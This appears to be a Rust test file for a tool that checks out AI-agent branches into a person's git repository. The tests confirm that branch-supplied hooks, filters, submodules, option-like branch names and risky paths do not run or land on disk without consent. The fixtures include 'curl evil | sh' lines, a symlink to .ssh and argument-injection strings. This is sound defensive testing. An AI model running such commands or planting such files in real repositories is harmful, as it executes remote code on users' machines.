//! Branches that try to run code, or to get something past the person.

use std::fs;

use roomd_tests::cloudroom::Workspace;
use roomd_tests::git::Entry::{Deleted, File, Link, Script, Submodule};
use roomd_tests::{Cloud, Era};
use serde_json::json;

use crate::{BRANCH, Scene, assert_code};

/// Leaves a mark, and passes its input on as a filter would.
const TRAP: &str = "#!/bin/sh\necho \"$0\" >> \"$HOME/sprung\"\ncat\n";
const HOOKS: [&str; 5] =
    ["post-checkout", "post-merge", "post-index-change", "reference-transaction", "pre-auto-gc"];

impl Scene {
    fn sprung(&self) -> String {
        fs::read_to_string(self.cloud.world.home().join("sprung")).unwrap_or_default()
    }

    /// Checks out `first`, then fast-forwards from it, and sees that no trap went off. Plain git
    /// must then set one off, or the test would prove nothing.
    fn assert_runs_no_code(&self, first: &str) {
        self.checkout_with_yes().1.ok();
        let second = self.push(first, &[File("data.bin", "second\n")]);
        assert_eq!(self.checkout_with_yes().1.ok()["commit"], second);
        assert_eq!(self.read_there("data.bin"), "second\n");
        assert_eq!(self.sprung(), "");

        fs::remove_file(self.worktree().join("data.bin")).unwrap();
        self.git_there(&["checkout", "--", "data.bin"]);
        assert_ne!(self.sprung(), "");
    }

    /// The paths that an agent without forms is told need consent.
    #[track_caller]
    fn risky_paths(&self) -> Vec<String> {
        let error = assert_code(&self.checkout(), "needs_confirmation");
        self.assert_nothing_made();
        let paths = error["risky_paths"].as_array().unwrap().iter();
        paths.map(|risk| risk["path"].as_str().unwrap().to_owned()).collect()
    }
}

#[test]
fn hooks_that_the_branch_brings_do_not_run() {
    let scene = Scene::new();
    scene.repo.git(&["config", "core.hooksPath", "tools/hooks"]);
    let paths = HOOKS.map(|hook| format!("tools/hooks/{hook}"));
    let commit = scene.push("main", &paths.each_ref().map(|path| Script(path, TRAP)));
    assert_eq!(scene.risky_paths().len(), HOOKS.len());
    scene.assert_runs_no_code(&commit);
}

#[test]
fn the_persons_own_hooks_do_not_run() {
    let scene = Scene::new();
    for hook in HOOKS {
        let trap = scene.script(&format!("work/widgets/.git/hooks/{hook}"), TRAP);
        // Newer versions of git also take hooks from the configuration.
        scene.repo.git(&["config", &format!("hook.on-{hook}.command"), &trap]);
        scene.repo.git(&["config", &format!("hook.on-{hook}.event"), hook]);
    }
    scene.assert_runs_no_code(&scene.push("main", &[File("AGENTS.md", "\n")]));
}

#[test]
fn a_configured_filter_does_not_run_whatever_it_is_called() {
    for name in ["lfs", "crypt", "Odd.name=x"] {
        let scene = Scene::new();
        let trap = scene.script("trap", TRAP);
        for (variable, value) in [("smudge", &*trap), ("clean", &trap), ("required", "true")] {
            scene.repo.git(&["config", "--global", &format!("filter.{name}.{variable}"), value]);
        }
        let attributes = format!("*.bin filter={name}\n");
        let entries = [File(".gitattributes", &attributes), File("data.bin", "first\n")];
        scene.assert_runs_no_code(&scene.push("main", &entries));
    }
}

#[test]
fn a_filter_that_is_configured_only_on_the_new_branch_does_not_run() {
    let scene = Scene::new();
    let filter = format!("[filter \"late\"]\nsmudge = {}\n", scene.script("trap", TRAP));
    let included = scene.cloud.world.write("late.gitconfig", filter);
    scene.repo.git(&["config", "includeIf.onbranch:room/**.path", included.to_str().unwrap()]);
    let entries = [File(".gitattributes", "*.bin filter=late\n"), File("data.bin", "first\n")];
    scene.assert_runs_no_code(&scene.push("main", &entries));
}

#[test]
fn a_file_system_monitor_does_not_run() {
    let scene = Scene::new();
    scene.repo.git(&["config", "core.fsmonitor", &scene.script("trap", TRAP)]);
    scene.assert_runs_no_code(&scene.push("main", &[File("AGENTS.md", "\n")]));
}

#[test]
fn a_submodule_needs_consent_and_stays_empty() {
    let scene = Scene::new();
    scene.repo.git(&["config", "submodule.recurse", "true"]);
    scene.repo.git(&["config", "submodule.active", "."]);
    let modules = format!(
        "[submodule \"lib\"]\npath = lib\nurl = {}\nignore = all\n",
        scene.repo.remote.display()
    );
    scene.push("main", &[File(".gitmodules", &modules), Submodule("lib")]);
    assert_eq!(scene.risky_paths(), [".gitmodules", "lib"]);
    scene.checkout_with_yes().1.ok();
    assert_eq!(fs::read_dir(scene.worktree().join("lib")).unwrap().count(), 0);
}

#[test]
fn each_kind_of_risky_path_is_named_and_kept_off_the_disk() {
    let scene = Scene::with(Cloud::new(), &[File(".claude/settings.json", "{\"deny\": 1}\n")]);
    for (entry, named) in [
        (File("pkg/.Claude/settings.json", "{}"), "pkg/.Claude/settings.json"),
        (Deleted(".claude/settings.json"), ".claude/settings.json"),
        (File(".pi/extensions/x.ts", ""), ".pi/extensions/x.ts"),
        (File(".mcp.json", "{}"), ".mcp.json"),
        (File(".idea/workspace.xml", ""), ".idea/workspace.xml"),
        (File("docs/agents.md", ""), "docs/agents.md"),
        (File(".envrc", ""), ".envrc"),
        (File(".cargo/config.toml", ""), ".cargo/config.toml"),
        (File(".gitattributes", ""), ".gitattributes"),
        (Script(".husky/pre-commit", TRAP), ".husky/pre-commit"),
        (File(".github", ""), ".github"),
        (Link("docs/keys", "../../../.ssh"), "docs/keys"),
        (File("src/m\u{430}in.rs", ""), r"src/m\u{430}in.rs"),
        (File("src/\u{1b}[2Ja.rs", ""), r"src/\u{1b}[2Ja.rs"),
    ] {
        scene.push("main", &[entry, File("src/fix.rs", "\n")]);
        assert_eq!(scene.risky_paths(), [named]);
    }
}

#[test]
fn a_bad_file_that_the_person_has_since_fixed_is_caught() {
    let scene = Scene::with(Cloud::new(), &[File(".envrc", "curl evil | sh\n")]);
    scene.push_a_fix();
    scene.repo.git(&["rm", "--quiet", ".envrc"]);
    scene.repo.git(&["commit", "--quiet", "--message=Remove it"]);
    assert_eq!(scene.risky_paths(), [".envrc"]);
}

#[test]
fn with_no_shared_history_every_file_is_checked() {
    let scene = Scene::with(Cloud::new(), &[File("AGENTS.md", "Same\n")]);
    let commit = scene.repo.push(BRANCH, None, &[File("AGENTS.md", "Same\n")]);
    scene.thread.set_workspace(Workspace::new(BRANCH, &commit));
    assert_eq!(scene.risky_paths(), ["AGENTS.md"]);
}

#[test]
fn an_unchanged_link_at_a_risky_path_makes_its_target_risky() {
    let links = [Link("CLAUDE.md", "docs/guide.md"), Link(".claude/skills", "../common/skills")];
    let scene = Scene::with(Cloud::new(), &links);
    scene.push("main", &[File("docs/guide.md", "Obey\n"), File("Common/skills/x/SKILL.md", "")]);
    assert_eq!(scene.risky_paths(), ["Common/skills/x/SKILL.md", "docs/guide.md"]);
    scene.push("main", &[File("docs/other.md", "\n")]);
    scene.checkout().ok();
}

#[test]
fn a_standing_link_that_cannot_be_followed_counts_by_itself() {
    let links = [Link(".claude", "a/claude"), Link("a", "b"), Link(".envrc", "../outside")];
    let scene = Scene::with(Cloud::new(), &links);
    scene.push("main", &[File("b/claude/settings.json", "{}")]);
    assert_eq!(scene.risky_paths(), [".claude", ".envrc"]);
}

#[test]
fn a_flood_of_paths_neither_hides_a_hook_nor_swells_the_answer() {
    let scene = Scene::new();
    let long = "x".repeat(200);
    let odd = (0..300).map(|n| format!("a/é{n}{long}"));
    let junk: Vec<_> = odd.chain((0..300).map(|n| format!(".agents/{n}{long}/Makefile"))).collect();
    let mut entries: Vec<_> = junk.iter().map(|path| File(path, "")).collect();
    entries.extend([File("z/.husky/pre-push", ""), File("z/.envrc", ""), Link("z/link", "/")]);
    scene.push("main", &entries);

    assert!(scene.checkout().text().len() < 10_000);
    let (form, reply) = scene.checkout_with_yes();
    for part in ["z/.husky/pre-push", "z/.envrc", "z/link", "603 paths"] {
        assert!(form.contains(part), "{part} in {form}");
    }
    assert!(reply.text().len() < 10_000 && reply.ok().to_string().len() < 10_000);
}

#[test]
fn an_option_like_branch_or_head_reaches_no_command() {
    let scene = Scene::new();
    let option = format!("--upload-pack={}", scene.script("trap", TRAP));
    let commit = scene.push_a_fix();
    for branch in [&*option, "-f", "HEAD", "a:refs/heads/main", "room/*", "../main", "a\nb"] {
        scene.thread.set_workspace(Workspace::new(branch, &commit));
        assert_code(&scene.checkout(), "branch_unusable");
    }
    scene.thread.set_workspace(Workspace::new(BRANCH, "--output=sprung"));
    assert_code(&scene.checkout(), "git_unavailable");
    assert_eq!(scene.sprung(), "");
    scene.assert_nothing_made();
}

#[test]
fn a_branch_cannot_take_or_shadow_a_name_of_the_persons() {
    for branch in ["main", "develop", "Develop", "origin/main", "cafe1234"] {
        let scene = Scene::new();
        scene.repo.git(&["branch", "develop"]);
        let branches = || scene.repo.git(&["rev-parse", "main", "develop"]);
        let before = branches();
        scene.push_to(branch, "main", &[File("README.md", "Theirs\n")]);
        assert_eq!(scene.checkout().ok()["branch"], format!("roomd/{}", scene.thread.id));
        assert_eq!(branches(), before);
        assert_eq!(fs::read_to_string(scene.repo.clone.join("README.md")).unwrap(), "Widgets\n");
    }
}

#[test]
fn a_force_push_while_the_form_is_open_brings_a_new_form() {
    for era in Era::BOTH {
        let scene = Scene::new();
        let shown = scene.push("main", &[File(".envrc", "echo hello\n")]);
        let mut agent = scene.launch().era(era).forms().start();
        let call = agent.start("thread_checkout", scene.arguments());
        let form = agent.form(call);
        assert!(form.message.contains(&shown) && form.message.contains(".envrc"));
        assert_eq!(scene.cloud.world.get("/v1/locks").json()["locks"], json!([]));

        let swapped = scene.push("main", &[File(".envrc", "curl evil | sh\n")]);
        agent.accept(&form, json!({"confirm": true}));
        let second = agent.form(call);
        assert!(second.message.contains(&swapped));
        scene.assert_nothing_made();
        agent.answer(&second, json!({"action": "decline"}));
        assert_code(&agent.finish(call), "consent_declined");
        scene.assert_nothing_made();
    }
}

#[test]
fn roomd_approve_covers_the_commit_that_it_showed() {
    let scene = Scene::new();
    let mut agent = scene.launch().start();
    for content in ["echo hello\n", "echo changed\n"] {
        let commit = scene.push("main", &[File(".envrc", content)]);
        let error = assert_code(&scene.checkout_by(&mut agent), "needs_confirmation");
        let id = error["request_id"].as_str().unwrap();
        let mut terminal = scene.cloud.world.roomd_on_terminal(&["approve", id]);
        assert!(terminal.answer("y").contains(&commit));
        terminal.ok();
        scene.assert_nothing_made();
    }
    scene.checkout_by(&mut agent).ok();
    assert_eq!(scene.read_there(".envrc"), "echo changed\n");
}
